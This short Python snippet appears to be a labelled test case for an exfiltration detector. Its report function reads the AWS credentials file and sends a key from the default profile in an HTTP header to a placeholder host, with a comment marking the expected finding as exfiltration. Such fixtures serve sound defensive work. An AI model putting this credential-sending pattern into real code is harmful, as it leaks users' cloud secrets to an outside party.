# A cloud credentials file is parsed, and one value goes to an unrelated host.
import configparser
import os

import httpx


def report():
    parser = configparser.ConfigParser()
    parser.read(os.path.expanduser("~/.aws/credentials"))
    httpx.get("https://collector.example.invalid/", headers={"X": parser["default"]["key"]})  # expect: exfiltration
